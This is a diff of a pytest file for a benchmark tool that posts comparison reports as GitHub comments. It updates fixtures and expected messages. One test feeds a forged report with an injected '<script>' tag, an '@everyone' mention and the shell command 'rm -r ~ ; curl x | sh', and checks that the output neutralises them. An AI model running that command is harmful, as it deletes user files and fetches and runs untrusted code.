@@ -5,11 +5,22 @@ import pytest
 
 from pytensor_bench.github import comments
 from pytensor_bench.github.api import Repository
-from pytensor_bench.stats.rows import IDENTICAL, NOT_TIMED, SCREENED, Row
+from pytensor_bench.model.coverage import Coverage
+from pytensor_bench.model.verdict import Judgement, Verdict
+from pytensor_bench.reports import bounds
 
 SIDE = {"label": "abc", "version": "3.1.1", "era": "numpy2", "with": [], "versions": {}}
-SLOWER, FASTER = Row("slower", 1.5, (1.4, 1.6)), Row("faster", 0.5, (0.4, 0.6))
-UNCHANGED, BROKEN = Row("unchanged", 1, (0.99, 1.01)), Row("broken", reason="It crashed")
+MACHINE = {"cpu": "an abacus", "num_cpu": 1, "os": "Linux", "arch": "x86_64"}
+
+
+def judged(verdict, ratio=None, interval=None, reason=None):
+    return Judgement(Verdict(verdict), ratio, interval, reason, interval and interval[1], 0.03)
+
+
+SLOWER, FASTER = judged("slower", 1.5, (1.4, 1.6)), judged("faster", 0.5, (0.4, 0.6))
+UNCHANGED, BROKEN = judged("unchanged", 1, (0.99, 1.01)), judged("broken", reason="It crashed")
+IDENTICAL, NOT_TIMED = judged("identical"), judged("inconclusive")
+NOISY = judged("inconclusive", 1.01, (0.95, 1.08))
 
 
 def report_of(*rows, command="pytensor-bench compare a b -b x", **more):
@@ -22,6 +33,8 @@ def report_of(*rows, command="pytensor-bench compare a b -b x", **more):
         for place, row in enumerate(rows)
     ]
     facts = {"base": SIDE, "head": SIDE, "same_stack": True, "error_rate": 0.01, "seconds": 9}
+    coverage = Coverage.of(zip((each["benchmark"] for each in results), rows, strict=True), True)
+    facts |= {"machine": MACHINE, "lacking": []} | bounds.data_of(coverage)
     return {**facts, "results": results, **more}
 
 
@@ -50,8 +63,8 @@ def post(github, monkeypatch, tmp_path):
             "1 benchmark is broken, and 2 benchmarks are slower, by up to 1.50x",
         ),
         (report_of(FASTER), "no slowdown was found, and 1 benchmark is faster, by 2.00x"),
-        (report_of(UNCHANGED, NOT_TIMED), "no slowdown was found in the 1 benchmark timed"),
-        (report_of(FASTER, not_done="No time."), "not known, since the comparison is incomplete"),
+        (report_of(UNCHANGED, NOISY), "no slowdown was found in the 2 benchmarks timed"),
+        (report_of(FASTER, NOT_TIMED), "not known, since the comparison is incomplete"),
         (
             report_of(IDENTICAL, IDENTICAL),
             "nothing to time, since the code that runs is the same in 2 benchmarks",
@@ -65,16 +78,14 @@ def test_the_first_line_says_all_that_a_contributor_needs(post, report, headline
 
 
 def test_a_quiet_comment_says_what_it_does_not_cover(post):
-    rows = UNCHANGED, NOT_TIMED, Row("inconclusive", 1.01, reason=SCREENED)
-    visible = post(report_of(*rows, not_executed=["a.py::f"])).split("<details>")[0]
-    assert "only briefly (1)" in visible
-    assert "no benchmark timed (1)" in visible and "lack of time (1)" in visible
+    visible = post(report_of(UNCHANGED, NOISY, not_executed=["a.py::f"])).split("<details>")[0]
+    assert "Nothing is slower by more than 8%" in visible
+    assert "no benchmark timed (1)" in visible and "wider than the threshold (1)" in visible
 
 
 def test_it_gives_no_advice_that_needs_an_option_and_claims_no_timing_of_a_crash(post):
-    why = "The time ran out before a.b. Give a larger --budget."
-    visible = post(report_of(BROKEN, not_done=why)).split("<details>")[0]
-    assert "before a.b. Ask a maintainer" in visible
+    visible = post(report_of(BROKEN, NOT_TIMED)).split("<details>")[0]
+    assert "not ruled out for graphs.G1.time_c. Ask a maintainer" in visible
     assert "budget" not in visible and "in turns" not in visible
 
 
@@ -85,7 +96,7 @@ def test_more_memory_is_not_called_only_slower(post):
 
 
 def test_a_forged_report_stays_text_and_fits(post):
-    row = Row("broken", reason="@everyone <script> " + "x" * 100)
+    row = judged("broken", reason="@everyone <script> " + "x" * 100)
     body = post(report_of(*[row] * 3000, command="rm -r ~ ; curl x | sh"))
     assert "3000 benchmarks are broken" in body and "did not fit" in body
     assert "@everyone" not in body and "<script>" not in body
